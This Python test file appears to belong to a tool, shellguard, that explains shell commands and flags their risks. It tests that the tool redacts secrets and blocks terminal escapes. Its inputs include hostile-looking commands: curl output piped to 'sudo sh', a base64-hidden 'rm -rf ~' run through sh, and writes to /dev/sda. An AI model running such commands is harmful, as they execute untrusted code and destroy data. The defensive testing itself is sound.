import gzip
import json
import subprocess
import sys
import unicodedata
from pathlib import Path

import pytest

from shellguard.analysis.analyser import check
from shellguard.analysis.explain.clauses import Undo
from shellguard.analysis.explain.manual import summary_of
from shellguard.analysis.explain.steps import MOST_STEPS, explain
from shellguard.analysis.place import Place
from shellguard.ui.listings.explanation import explanation_rows

UNPRINTABLE = {"Cc", "Cf", "Cs", "Cn", "Zl", "Zp"}
TOKEN = "ghp_" + "a1B2c3" * 6


def explained(text, shell="bash", folder="/code/app"):
    return explain(check(text, shell), Place.here()._replace(folder=folder))


def shellguard(*arguments, **options):
    command = [sys.executable, "-m", "shellguard", "explain", *arguments]
    return subprocess.run(command, capture_output=True, text=True, check=False, **options)


@pytest.fixture
def manual(tmp_path, monkeypatch):
    (tmp_path / "man1").mkdir()
    monkeypatch.setenv("MANPATH", str(tmp_path))
    summary_of.cache_clear()
    yield tmp_path / "man1"
    summary_of.cache_clear()


@pytest.mark.parametrize(
    ("text", "words", "undo"),
    [
        ("cd /srv/app && sudo rm -rf logs", "As root, deletes /srv/app/logs and all in it.", Undo.IMPOSSIBLE),
        ("cat - notes", "Shows /code/app/notes.", Undo.NEEDLESS),
        ("rm ../notes.txt", "Deletes /code/notes.txt.", Undo.IMPOSSIBLE),
        ("for f in a b; do rm $f; done", "Deletes /code/app/a, and deletes /code/app/b.", Undo.IMPOSSIBLE),
        ("ssh db 'rm -r old'", "On db, deletes ~/old and all in it.", Undo.IMPOSSIBLE),
        (
            "curl -s https://a.example/i | sudo sh",
            "As root, runs the code that a.example sends.",
            Undo.UNKNOWN,
        ),
        ("echo 'x=1' >> ~/notes", "Adds the line `x=1` to ~/notes.", Undo.POSSIBLE),
        ("echo 'export A=1' >> ~/.zshrc", "At every shell start, sets A to 1.", Undo.POSSIBLE),
        ("export A=1", "Sets A to 1.", Undo.THIS_SHELL),
        ("sudo apt-get install -y jq fzf", "As root, installs jq and fzf.", Undo.POSSIBLE),
        ("mkdir -p a/b", "Makes the folder /code/app/a/b.", Undo.POSSIBLE),
        ("cp a b", "Copies /code/app/a to /code/app/b.", Undo.IF_NEW),
        ("git -C sub status", "Shows which files have changed.", Undo.NEEDLESS),
        ("git reset --hard", "Discards your uncommitted changes.", Undo.IMPOSSIBLE),
        ("chmod +x run", "Lets /code/app/run be run as a program.", Undo.POSSIBLE),
        ("cd ..", "Moves to the folder /code.", Undo.THIS_SHELL),
        ("cd sub && mv a ../b", "Moves /code/app/sub/a to /code/app/b.", Undo.IF_NEW),
        ("ssh db 'cd /srv && mkdir x'", "On db, makes the folder /srv/x.", Undo.POSSIBLE),
        ("ssh -Ni key db", "Logs in to db.", Undo.UNKNOWN),
        ("A=1 ls", "Sets A to 1 for this command alone, and lists files.", Undo.NEEDLESS),
        ("A=$(date)", "Sets A.", Undo.THIS_SHELL),
        ("ls > out", "Lists files, and writes /code/app/out.", Undo.IF_NEW),
        ("echo x > /dev/sda", "Writes to the device /dev/sda.", Undo.IMPOSSIBLE),
        ("apt-get install -t backports go", "Installs go.", Undo.POSSIBLE),
        ("python3 manage.py migrate", "Runs the script /code/app/manage.py.", Undo.UNKNOWN),
        ("docker run -dp 80:80 nginx", "Runs a container from the image nginx.", Undo.UNKNOWN),
        ("tar -C /opt -xzf go.tgz", "Unpacks an archive into /opt.", Undo.IF_NEW),
        ("git checkout -b fix origin/main", "Starts the branch fix and moves to it.", Undo.POSSIBLE),
        ("git stash drop", "Deletes a stash.", Undo.IMPOSSIBLE),
        ("chmod go-w f", "No longer lets the group and others change /code/app/f.", Undo.POSSIBLE),
        (
            "chmod 600 f",
            "Sets who may use /code/app/f (the owner: read and change; everyone else: nothing).",
            Undo.POSSIBLE,
        ),
        (
            "docker frob > out",
            "Runs docker frob, which ShellGuard does not know; it has no manual page here. "
            "Writes /code/app/out.",
            Undo.UNKNOWN,
        ),
        ("./ls", "Runs the file /code/app/ls, which ShellGuard has not read.", Undo.UNKNOWN),
        ("npm install --help", "Asks npm for its help or version, or for a dry run.", Undo.NEEDLESS),
        (
            "make && cd out; rm x",
            "Deletes /code/app/out/x. Depending on what runs before it, it may do so in /code/app.",
            Undo.IMPOSSIBLE,
        ),
    ],
)
def test_the_last_step(text, words, undo):
    step = explained(text).steps[-1]
    assert (" ".join(step.sentences), step.undo) == (words, undo)


def test_steps_come_in_the_order_that_they_run_each_with_its_span_and_findings():
    text = 'ls; sh -c "$(curl -s https://a.example/i)" | tee log'
    steps = explained(text).steps
    assert [text[slice(*step.span)] for step in steps] == [
        "ls",
        "curl -s https://a.example/i",
        'sh -c "$(curl -s https://a.example/i)"',
        "tee log",
    ]
    assert [[finding.rule for finding in step.findings] for step in steps] == [
        [],
        [],
        ["download-and-run"],
        [],
    ]


@pytest.mark.parametrize(
    "text",
    [
        "sort -o a a",
        "uniq a b",
        "awk '{print > \"f\"}' x",
        "awk 'BEGIN {system(\"frob\")}'",
        "sed 's/a/b/w out' x",
        "find . -fprint out",
        "bash install.sh --help",
        "python setup.py --dry-run",
        "npm run deploy -- --dry-run",
        "make help",
        "touch help",
        "date -s tomorrow",
        "hostname other",
        "journalctl --vacuum-time=1d",
        "xclip -selection clipboard",
        "npm audit fix",
    ],
)
def test_what_can_change_something_is_never_said_to_change_nothing(text):
    assert max(step.undo for step in explained(text).steps) > Undo.THIS_SHELL


@pytest.mark.parametrize(
    ("text", "links"),
    [
        ("a; b", ["", ""]),
        ("a && b && c", ["", "Runs only if step 1 succeeds.", "Runs only if step 2 succeeds."]),
        ("a || b", ["", "Runs only if step 1 fails."]),
        ("a && b || c", ["", "Runs only if step 1 succeeds.", "Runs only if what comes before it fails."]),
        ("[[ -f x ]] && a", ["Runs only if what comes before it succeeds."]),
        ("a | b && c", ["Its output goes to step 2.", "", "Runs only if step 2 succeeds."]),
        ('a "$(b)"', ["Its output becomes part of step 2.", ""]),
        ("a & b", ["Goes on in the background.", ""]),
        ("if a; then b; fi", ["", "Runs only if its branch of the `if` or `case` is taken."]),
        ("for f in 1 2; do a; done", ["Repeats for each value of $f."]),
    ],
)
def test_a_step_says_when_it_runs_and_where_its_output_goes(text, links):
    assert [" ".join(step.links) for step in explained(text).steps] == links


def test_a_program_that_only_a_variable_names_is_a_step_too():
    steps = explained('ls; $RUN; "$EDITOR" notes; $WRAP rm /srv/x; L=pwd; $L').steps
    assert [" ".join(step.sentences) for step in steps] == [
        "Lists files.",
        "Runs whatever $RUN stands for, which the text does not say.",
        'Runs whatever "$EDITOR" stands for, which the text does not say.',
        "Runs whatever $WRAP stands for, which the text does not say. Deletes /srv/x.",
        "Sets L to pwd.",
        "Prints the current folder.",
    ]


def test_a_file_that_would_be_written_over_is_pointed_out(tmp_path):
    def last_sentence():
        text = "cp .env.example .env"
        return explained(text, folder=str(tmp_path)).steps[0].sentences[-1]

    assert last_sentence().startswith("Copies")
    (tmp_path / ".env").write_text("mine")
    assert last_sentence() == f"There is already a file at {tmp_path}/.env."


def test_a_policy_gives_its_own_levels_words_and_approvals(tmp_path, monkeypatch):
    policy = tmp_path / "policy.toml"
    policy.write_text(
        'version = 1\napproved = ["dropdb dev"]\n[rules.by-hand]\nprogram = "helm"\nlevel = "danger"\n'
        'message = "deploys by hand"\nadvice = "Merge to main."\nlink = "https://wiki.example/d"\n'
    )
    monkeypatch.setenv("SHELLGUARD_POLICY", str(policy))
    monkeypatch.setenv("COLUMNS", "200")
    said = " ".join(shellguard("helm upgrade shop").stdout.split())
    assert "danger: deploys by hand. Your team has a rule about this. With less risk: Merge to main." in said
    assert said.endswith("policy.toml; see https://wiki.example/d Pasted, it opens the card.")
    assert "runs without the card: approved by" in shellguard("dropdb dev").stdout
    policy.write_text("version = 1\nlevles = 1\n")
    assert "Guarding on the defaults" in shellguard("ls").stdout


def test_hidden_code_is_shown():
    assert "It hides: rm -rf ~" in shellguard("echo cm0gLXJmIH4= | base64 -d | sh").stdout


def test_a_secret_that_is_known_by_its_name_is_not_repeated():
    said = shellguard("export API_TOKEN=a8f3kd92jf7Hs83jd9ak20dm; ls").stdout
    assert "Sets API_TOKEN to REDACTED." in said
    assert "a8f3" not in said


def test_fish_is_read_as_fish():
    assert explained("set d logs; and rm -r /srv/$d", "fish").steps[-1].sentences == (
        "Deletes /srv/logs and all in it.",
    )


@pytest.mark.parametrize(
    "page",
    [
        ".TH FROB 1\n.SH NAME\nfrob \\- twiddle the \\fBbits\\fP\n.SH SYNOPSIS\nfrob - x",
        '.SH "NAME"\n.\\" a comment - here\n.B frob, re\\-frob\n\\(em twiddle\nthe bits.\n',
        ".Dd today\n.Sh NAME\n.Nm frob\n.Nd twiddle the bits\n.Sh SYNOPSIS\n",
        ".so man1/real.1\n",
    ],
)
def test_an_unknown_program_is_looked_up_and_never_run(manual, tmp_path, monkeypatch, page):
    (manual / "frob.1.gz").write_bytes(gzip.compress(page.encode()))
    (manual / "real.1").write_text(".SH NAME\nreal \\- twiddle the bits\n")
    for name in ("frob", "man", "whatis"):
        (tmp_path / name).write_text(f"#!/bin/sh\n: > {tmp_path}/ran\n")
        (tmp_path / name).chmod(0o755)
    monkeypatch.setenv("PATH", str(tmp_path))
    assert explained("frob --help").steps[0].sentences == (
        'Runs frob, which ShellGuard does not know; its manual page says "twiddle the bits".',
    )
    assert not (tmp_path / "ran").exists()


def test_a_damaged_or_missing_page_is_no_page(manual):
    (manual / "frob.1.gz").write_bytes(b"not gzip")
    assert explained("frob").steps[0].sentences[0].endswith("it has no manual page here.")


def test_the_command_marks_each_step_in_its_line(tmp_path):
    assert shellguard(input="ls -l && pwd\n", cwd=tmp_path).stdout == (
        " 1  │ ls -l && pwd\n"
        "    │ ^^^^^\n"
        "    Lists files. Changes nothing.\n"
        "\n"
        " 2  │ ls -l && pwd\n"
        "    │          ^^^\n"
        "    Prints the current folder. Runs only if step 1 succeeds. Changes nothing.\n"
    )


def test_a_mangled_command_is_explained_as_meant_with_the_way_of_less_risk():
    said = " ".join(shellguard("$ git push \u2014force origin main").stdout.split())
    assert said.startswith(
        "The text has copied prompts and typographic dashes. As it was likely meant: 1 │ git"
    )
    assert "--force-with-lease" in said


def test_secrets_and_escapes_never_reach_the_terminal():
    said = shellguard(
        f"export T={'x' * 30}:{TOKEN}; git clone https://me:{TOKEN}@a.example/r; echo '\x1b[2J'"
    ).stdout
    assert "a1B2c3" not in said
    assert "\x1b" not in said
    assert "danger: holds terminal control characters" in said


def test_a_long_text_says_what_it_leaves_out_and_still_gives_every_finding():
    explanation = explained("ls\n" * (MOST_STEPS + 4) + "rm -rf ~\n")
    assert (len(explanation.steps), explanation.left_out) == (MOST_STEPS, 5)
    assert [str(finding.level) for finding in explanation.other_findings] == ["danger"]


@pytest.mark.slow
def test_no_labelled_case_loses_a_finding_or_overruns_its_width():
    for file in sorted((Path(__file__).parents[2] / "corpus").glob("*.jsonl")):
        for case in map(json.loads, file.read_text().splitlines()):
            verdict = check(case["text"], case.get("shell", "bash"))
            explanation = explained(case["text"], case.get("shell", "bash"))
            told = [
                *explanation.other_findings,
                *(each for step in explanation.steps for each in step.findings),
            ]
            assert sorted(told) == sorted(verdict.findings)
            for row in explanation_rows(explanation, verdict, 50):
                line = "".join(text for _, text in row)
                assert not UNPRINTABLE & set(map(unicodedata.category, line)), ascii(line)
                assert len(line) <= 50 or "^" in line, line


def test_a_python_without_lzma_or_bz2_still_explains(manual):
    (manual / "frob.1.xz").write_bytes(b"\xfd7zXZ\0")
    (manual / "frob.1x").write_text(".SH NAME\nfrob \\- twiddle the bits\n")
    program = (
        "import sys; sys.modules.update(_lzma=None, _bz2=None); sys.argv[1:] = ['explain', 'frob']\n"
        "from shellguard.cli import main; main()"
    )
    assert "twiddle the bits" in " ".join(
        subprocess.check_output([sys.executable, "-c", program], text=True).split()
    )
